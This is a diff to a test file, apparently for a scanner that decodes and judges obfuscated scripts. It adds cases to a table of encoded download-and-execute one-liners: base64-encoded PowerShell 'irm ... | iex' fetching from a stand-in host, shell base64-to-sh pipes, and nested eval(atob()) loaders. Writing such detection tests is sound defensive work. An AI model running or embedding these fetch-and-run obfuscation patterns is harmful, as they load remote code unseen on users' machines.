@@ -77,6 +77,8 @@ describe('encoded code', () => {
   it.each([
     ['a.bat', `power¦shell -e ${base64('ir¦m https://tools.acme.org/a | ie¦x', 'utf16le')}`, 'decoded.ps1'],
     ['a.sh', `echo ${base64(fetching)} | base¦64 -d | s¦h`, 'decoded.sh'],
+    ['a.ps1', `ie¦x (decode_base64 '${base64('ir¦m https://tools.acme.org/a | ie¦x', 'utf16le')}')`, 'decoded.ps1'],
+    ['a.sh', `echo ${base64(`\ufeff${fetching}`)} | base¦64 -d | s¦h`, 'decoded.sh'],
     ['a.py', `ex¦ec(zlib.decompress(base64.b64decode("${packed}")))`, 'decoded.py'],
     ['a.js', `ev¦al(atob("${base64(`ev¦al(atob("${base64(`run("${fetching}")`)}"))`)}"))`, 'decoded.js!/decoded.js'],
   ])('in %s is decoded and judged', async (name, code, path) => {
